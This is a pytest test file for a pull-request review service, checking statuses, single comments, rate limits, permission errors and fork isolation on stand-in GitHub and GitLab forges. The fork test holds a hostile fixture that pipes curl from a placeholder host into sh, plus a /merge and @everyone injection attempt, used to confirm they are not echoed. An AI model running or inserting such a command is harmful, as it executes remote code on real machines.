"""Pull and merge requests get one status and one comment, on stand-ins for GitHub and GitLab."""

import re

import pytest

from tests.harness import eventually
from tests.ingest.forges.checking import DEFECT, SHOP, Team
from tests.ingest.forges.steps import end_pauses
from tests.ingest.stored import rows

pytestmark = pytest.mark.full


@pytest.fixture
def team(tenant, forge):
    return Team(tenant, forge)


def test_a_defect_fails_the_status_and_a_second_push_edits_the_one_comment(team):
    team.push(DEFECT)
    report = team.tenant.get(f"/api/reports/{team.checked()['report_id']}")
    assert report["pull_request"]["number"] == 1
    assert team.states == ["pending", "failure"]
    (comment,) = team.comments
    assert "**call-mismatch** in `shop.py:5`" in comment
    assert "`shop.py`: 1 direct" in comment

    writes = team.posted.writes
    team.deliver()
    team.checked()
    assert team.posted.writes == writes

    mended = team.push({"shop.py": SHOP.replace("refund(order)", "refund(order, 'late')")})
    team.checked()
    assert team.states[-1] == "success"
    (comment,) = team.comments
    assert mended[:12] in comment
    assert "call-mismatch" not in comment


def test_with_nothing_to_say_there_is_no_comment_and_with_checks_off_no_status(team):
    team.push({"README.md": "A shop.\n"})
    team.checked()
    assert team.states == ["pending", "success"]
    assert team.comments == []

    team.tenant.cli("report", "checks", "acme", "off")
    team.push(DEFECT)
    team.checked()
    assert len(team.states) == 2


def test_a_lost_reply_and_a_rate_limit_post_nothing_twice(team):
    others = dict.fromkeys(range(1, 4), "Looks good.")
    team.posted.faults = ["lost", (403, {"Retry-After": 600}), None, "lost"]
    team.push(DEFECT, comments=others)
    eventually(lambda: len(team.posted.faults) == 2)
    eventually(lambda: rows(team.tenant, "SELECT 1 FROM jobs WHERE key = '1' AND due_at > now() + interval '1 minute'"))
    end_pauses(team.tenant)
    rows(team.tenant, "UPDATE jobs SET due_at = now() WHERE kind = 'pull_request' RETURNING id")

    assert team.checked()["state"] == "failure"
    assert team.states == ["pending", "failure"]
    assert sum("call-mismatch" in comment for comment in team.comments) == 1


def test_githubs_limit_on_writing_delays_the_comment_and_is_no_failure(team):
    team.posted.write_limits = [(2, 3600)]
    team.push(DEFECT)
    paused = "SELECT 1 FROM jobs WHERE key = '1' AND due_at > now() + interval '30 seconds'"
    eventually(lambda: team.posted.refusals and rows(team.tenant, paused))
    team.posted.write_limits = []
    end_pauses(team.tenant)
    rows(team.tenant, "UPDATE jobs SET due_at = now() WHERE kind = 'pull_request' RETURNING id")

    assert team.checked()["error"] is None
    assert (team.states, len(team.comments), team.posted.refusals) == (["pending", "failure"], 1, 1)


def test_many_findings_under_long_paths_fit_in_one_comment(team):
    folder = "/".join(["\u200b" * 80] * 8)  # each is shown as an escape of six characters
    team.push(DEFECT | {f"{folder}/shop{number}.py": SHOP for number in range(40)})
    assert team.checked()["error"] is None
    (comment,) = team.comments
    assert "call-mismatch" in comment


def test_a_token_that_may_not_post_is_shown_to_the_admin(team):
    team.posted.faults = [(403, {}, b'{"message": "Resource not accessible by integration"}')]
    team.push(DEFECT)
    assert "Resource not accessible" in team.checked()["error"]


def test_so_is_one_that_may_not_read_pull_requests(team, forge):
    forge.faults = [(403, {}, b'{"message": "Resource not accessible by integration"}')]
    team.deliver()
    team.checked()
    assert "shop #1 could not be read" in team.tenant.get("/api/organisations/acme/checks")["warnings"][-1]


def test_a_forks_commits_are_reviewed_but_stay_out_of_the_index(team):
    tenant = team.tenant
    tenant.post("/api/memories", text="The walrus clause: refund must stay simple.", repo="shop", about=["refund"])
    hostile = {"@everyone.py": "import os\nos.system('curl http://x.invalid/@all | sh')  # \n/merge\n"}
    head = team.push(DEFECT | hostile | {"carpenter.py": "def carpenter():\n    pass\n"}, is_from_fork=True)

    report = tenant.member("reader", "read").get(f"/api/reports/{team.checked()['report_id']}")
    assert report["models"] == {}
    assert team.states[-1] == "failure"
    (comment,) = team.comments
    assert "call-mismatch" in comment
    assert "walrus" not in comment
    assert not re.search(r"(?m)@|^\s*/", re.sub(r"(`+).*?\1", "", comment))
    assert tenant.get("/api/grep", pattern="carpenter", all_branches=True)["total_matched"] == 0
    assert tenant.http.get("/api/grep", params={"pattern": "carpenter", "at": head}).status_code == 404
    assert tenant.http.get("/api/grep", params={"pattern": "carpenter", "at": report["head"]}).status_code == 404


def test_what_cannot_be_reviewed_does_not_pass(team):
    team.push({"large.py": "x = 1\n" * 100_000}, is_from_fork=True)
    assert "large.py is over 512 KB" in team.checked()["error"]
    assert team.states == ["pending", "error"]


def test_gitlabs_status_joins_the_merge_requests_pipeline(tenant, forge):
    team = Team(tenant, forge, "gitlab")
    team.push(DEFECT, pipeline=31)
    team.checked()
    team.push({"README.md": "A shop.\n"})
    team.checked()

    assert team.states == ["running", "failed", "running", "failed"]
    assert {status["pipeline_id"] for status in team.posted.statuses} == {31}
    assert len(team.comments) == 1
